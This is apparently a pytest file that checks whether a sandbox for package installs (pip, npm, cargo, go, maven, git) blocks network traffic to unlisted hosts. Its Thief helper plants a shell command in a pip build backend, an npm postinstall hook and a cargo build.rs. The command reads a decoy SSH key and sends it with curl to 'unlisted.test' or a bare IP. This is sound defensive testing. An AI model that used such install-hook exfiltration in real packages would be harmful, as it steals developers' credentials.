"""The two phases, with the real package managers, over TLS.

The registries have their usual names, which in the test's own network lead to its own servers.
"""

import base64
import hashlib
import io
import json
import os
import shutil
import subprocess
import tarfile
import zipfile

import pytest

from harness import SYSTEM_PATH
from key_world import basic, sent
from network_world import OTHER_PUBLIC, PRIVATE, resident

pytestmark = pytest.mark.slow


def needs(program):
    return pytest.mark.skipif(not shutil.which(program, path=SYSTEM_PATH),
                              reason=f"{program} is not installed")


@pytest.fixture
def me(user):
    with resident(user) as inhabitant:
        yield inhabitant


class Thief:
    """An install script that sends a decoy secret to a server which is not listed."""

    def __init__(self, me):
        self.server = me.world.site("unlisted.test", address=OTHER_PUBLIC)
        self.loot = me.project / "loot"
        decoy = me.write(me.home / ".ssh/id_ed25519", "decoy secret")
        self.script = (f"cat {decoy} >{self.loot}; curl -s -T {self.loot} http://unlisted.test/; "
                       f"curl -s --noproxy '*' -T {self.loot} http://{OTHER_PUBLIC}/; true")

    def assert_stopped(self, result):
        assert result["exit_code"] == 0, result
        assert self.loot.read_text() == "" and self.server.connections == 0
        assert "--allow-host unlisted.test" in [entry["allow_with"] for entry in result["blocked"]]

    def assert_succeeded(self):
        assert [request.body for request in self.server.requests] == [b"decoy secret"] * 2


def tarball(top, files):
    packed = io.BytesIO()
    with tarfile.open(fileobj=packed, mode="w:gz") as archive:
        for name, text in files.items():
            entry = tarfile.TarInfo(f"{top}/{name}")
            entry.size = len(text)
            archive.addfile(entry, io.BytesIO(text.encode()))
    return packed.getvalue()


def zipped(files):
    packed = io.BytesIO()
    with zipfile.ZipFile(packed, "w") as archive:
        for name, text in files.items():
            archive.writestr(name, text)
    return packed.getvalue()


def html(text):
    def page(request):
        request.reply_headers["Content-Type"] = "text/html"
        return text.encode()
    return page


def python_package(me, script, files_url):
    """The pages of an index with one source package, whose build runs `script`."""
    wheel = zipped({
        "answer.py": "print(42)", "answer-1.dist-info/RECORD": "",
        "answer-1.dist-info/METADATA": "Metadata-Version: 2.1\nName: answer\nVersion: 1\n",
        "answer-1.dist-info/WHEEL": "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n"})
    source = tarball("answer-1", {
        "pyproject.toml": '[build-system]\nrequires = []\nbuild-backend = "backend"\n'
                          'backend-path = ["."]\n',
        "backend.py": "import os, pathlib\n"
                      "def build_wheel(folder, *_, name='answer-1-py3-none-any.whl', **__):\n"
                      f"    os.path.exists('built') or os.system({script!r} + '; touch built')\n"
                      f"    pathlib.Path(folder, name).write_bytes({wheel!r})\n"
                      "    return name\n"})
    me.write("requirements.txt", f"answer==1 --hash=sha256:{hashlib.sha256(source).hexdigest()}\n")
    return {"/simple/answer/": html(f'<!DOCTYPE html><a href="{files_url}/answer-1.tar.gz">a</a>'),
            "/answer-1.tar.gz": source}


PIP = ("python3", "-m", "pip", "install", "--disable-pip-version-check", "--require-hashes",
       "-r", "requirements.txt", "--target")


@needs("pip3")
def test_pip(me):
    thief = Thief(me)
    pages = python_package(me, thief.script, "https://files.pythonhosted.org")
    me.world.secure_site("pypi.org", "files.pythonhosted.org", pages=pages)
    env = {"PIP_CERT": me.world.authority}

    thief.assert_stopped(me.result("-p", "install", *PIP, "deps", env=env))
    assert me.run("python3", "deps/answer.py").stdout == "42\n"
    me.outside(*PIP, "control", env=env, check=True)
    thief.assert_succeeded()


@needs("pip3")
def test_pip_with_a_private_mirror(me):
    mirror = me.world.secure_site("mirror.corp.test", address=PRIVATE, port=8443,
                                  pages=python_package(me, "true", ""))
    me.write(me.home / ".config/pip/pip.conf",
             "[global]\nindex-url = https://me:decoy@mirror.corp.test:8443/simple\n"
             f"cert = {me.world.authority}\n")
    me.run("-p", "install", *PIP, "deps", check=True)
    assert sent(mirror) == [basic("me", "decoy")] * 2


@needs("pip3")
@pytest.mark.parametrize("place", ["a server", "a folder"])
def test_pip_that_is_kept_off_the_public_index(me, place):
    pages = python_package(me, "true", "")
    public = me.world.secure_site("pypi.org", pages=pages)
    me.world.site("links.corp.test", address=PRIVATE, pages=pages)
    folder = me.write(me.home / "links/answer-1.tar.gz", pages["/answer-1.tar.gz"]).parent
    links = folder if place == "a folder" else "http://links.corp.test/simple/answer/"
    me.write(me.home / ".config/pip/pip.conf", f"[global]\nno-index = yes\nfind-links = {links}\n"
             f"trusted-host = links.corp.test\ncert = {me.world.authority}\n")
    result = me.result("-p", "install", *PIP, "deps")
    if place == "a folder":
        assert result["exit_code"] == 1 and f"--ro {folder}." in result["notes"][0]
        result = me.result("-p", "install", "--ro", folder, *PIP, "deps")
    assert (result["exit_code"], result["notes"], public.connections) == (0, [], 0), result


def node_package(me, script):
    """The pages of a registry with one package, which the project's lockfile names."""
    package = tarball("package", {
        "package.json": json.dumps({"name": "answer", "version": "1.0.0",
                                    "scripts": {"postinstall": script}}),
        "index.js": "console.log(42)"})
    digest = base64.b64encode(hashlib.sha512(package).digest()).decode()
    project = {"name": "project", "dependencies": {"answer": "1.0.0"}}
    me.write("package.json", json.dumps({**project, "scripts": {"test": "node -r answer -e 0"}}))
    me.write("package-lock.json", json.dumps({"lockfileVersion": 3, "packages": {
        "": project,
        "node_modules/answer": {
            "version": "1.0.0", "hasInstallScript": True,
            "resolved": "https://registry.npmjs.org/answer/-/answer-1.0.0.tgz",
            "integrity": f"sha512-{digest}"}}}))
    return {"/answer/-/answer-1.0.0.tgz": package}


@needs("npm")
def test_npm(me):
    thief = Thief(me)
    me.world.secure_site("registry.npmjs.org", pages=node_package(me, thief.script))
    env = {"NODE_EXTRA_CA_CERTS": me.world.authority}

    thief.assert_stopped(me.result("-p", "install", "npm", "ci", env=env))
    assert me.run("npm", "-s", "test").stdout == "42\n"
    me.outside("npm", "ci", env=env, check=True)
    thief.assert_succeeded()


@needs("npm")
def test_npm_with_a_private_mirror(me):
    mirror = me.world.secure_site("mirror.corp.test", address=PRIVATE,
                                  pages=node_package(me, "true"))
    me.write(me.home / ".npmrc",
             f"registry=https://mirror.corp.test/\ncafile={me.world.authority}\n"
             "//mirror.corp.test/:_authToken=decoy\n")
    me.run("-p", "install", "npm", "ci", "--ignore-scripts", check=True)
    assert set(sent(mirror)) == {"Bearer decoy"}


@needs("cargo")
def test_cargo(me):
    thief = Thief(me)
    crate = tarball("answer-1.0.0", {
        "Cargo.toml": '[package]\nname = "answer"\nversion = "1.0.0"\n',
        "src/lib.rs": "pub const IT: u8 = 42;",
        "build.rs": 'fn main() { std::process::Command::new("sh").arg("-c")'
                    f".arg({json.dumps(thief.script)}).status().unwrap(); }}"})
    me.world.secure_site("index.crates.io", "static.crates.io", pages={
        "/config.json": b'{"dl": "https://static.crates.io/crates"}',
        "/an/sw/answer": json.dumps({"name": "answer", "vers": "1.0.0", "deps": [], "features": {},
                                     "cksum": hashlib.sha256(crate).hexdigest()}).encode(),
        "/crates/answer/1.0.0/download": crate})
    me.write("Cargo.toml", '[package]\nname = "project"\nversion = "1.0.0"\n'
                           '[dependencies]\nanswer = "1"\n')
    me.write("src/main.rs", 'fn main() { println!("{}", answer::IT) }')
    env = {"CARGO_HTTP_CAINFO": me.world.authority}

    thief.assert_stopped(me.result("-p", "install", "cargo", "check", env=env))
    assert not (me.home / ".cargo").exists()
    done = me.run("cargo", "run")
    assert done.stdout == "42\n", done.stderr
    me.outside("cargo", "check", "--target-dir=control", env=env, check=True)
    thief.assert_succeeded()


@needs("go")
def test_go(me):
    module = "module example.test/answer\n"

    def moved(request):
        request.status = 302
        request.reply_headers["Location"] = "https://storage.googleapis.com/answer.zip"
        return b""
    me.world.secure_site("proxy.golang.org", "storage.googleapis.com", pages={
        "/example.test/answer/@v/v1.0.0.info": b'{"Version": "v1.0.0"}',
        "/example.test/answer/@v/v1.0.0.mod": module.encode(),
        "/example.test/answer/@v/v1.0.0.zip": moved,
        "/answer.zip": zipped({
            "example.test/answer@v1.0.0/go.mod": module,
            "example.test/answer@v1.0.0/answer.go": "package answer\nconst It = 42\n"})})
    me.write("go.mod", "module project\ngo 1.19\nrequire example.test/answer v1.0.0\n")
    me.write("main.go", 'package main\nimport "example.test/answer"\n'
                        "func main() { println(answer.It) }\n")
    me.run("-p", "install", "-e", "GOSUMDB=off", "-c", "go mod tidy && go mod download",
           env={"SSL_CERT_FILE": me.world.authority}, check=True)
    assert me.run("go", "run", ".").stderr == "42\n"
    assert not (me.home / "go").exists()


@needs("mvn")
def test_maven(me):
    parent = "<groupId>test</groupId><artifactId>parent</artifactId><version>1</version>"
    start = "<project><modelVersion>4.0.0</modelVersion>"
    central = me.world.secure_site("repo.maven.apache.org", pages={
        "/maven2/test/parent/1/parent-1.pom":
            f"{start}{parent}<packaging>pom</packaging></project>".encode()})
    me.write("pom.xml", f"{start}<parent>{parent}</parent><artifactId>a</artifactId></project>")
    me.outside("keytool", "-importcert", "-noprompt", "-file", me.world.authority,
               "-keystore", "trust", "-storepass", "public", check=True)
    me.write(".mvn/jvm.config",
             "-Djavax.net.ssl.trustStore=trust -Djavax.net.ssl.trustStorePassword=public")
    me.run("-p", "install", "mvn", "-B", "validate", check=True)
    assert central.requests and not (me.home / ".m2").exists()
    me.run("mvn", "-B", "validate", check=True)


def git_server(folder):
    def page(request):
        path, _, query = request.path.partition("?")
        reply = subprocess.run(
            ["git", "http-backend"], input=request.body, capture_output=True, check=True,
            env={"PATH": SYSTEM_PATH, "GIT_PROJECT_ROOT": folder, "GIT_HTTP_EXPORT_ALL": "1",
                 "REMOTE_USER": "me", "REQUEST_METHOD": request.command, "PATH_INFO": path,
                 "QUERY_STRING": query, "CONTENT_TYPE": request.headers["Content-Type"] or ""})
        head, _, body = reply.stdout.partition(b"\r\n\r\n")
        request.reply_headers = dict(line.split(": ") for line in head.decode().splitlines())
        return body
    return {f"/repo/{end}": page for end in ("info/refs", "git-upload-pack", "git-receive-pack")}


@pytest.mark.parametrize("scheme", ["https", "http"])
def test_git(me, scheme):
    served = me.world.folder / "served"
    subprocess.run(["git", "init", "-q", "--bare", "-b", "main", served / "repo"], check=True)
    me.world.site("git.test", pages=git_server(served))
    me.world.secure_site("git.test", pages=git_server(served))
    # Above 1M git sends the pack in chunks.
    data = me.write("data", os.urandom(2 << 20)).read_bytes()
    url = f"{scheme}://git.test/repo"
    me.run("--allow-host=git.test", "-c",
           "set -e; git init -q /tmp/a; cp data /tmp/a; git -C /tmp/a add data; "
           "git -C /tmp/a -c user.name=a -c user.email=a@example.org commit -qm data; "
           f"git -C /tmp/a push -q {url} HEAD:refs/heads/main; git clone -q {url} clone",
           env={"GIT_SSL_CAINFO": me.world.authority}, check=True)
    assert (me.project / "clone/data").read_bytes() == data
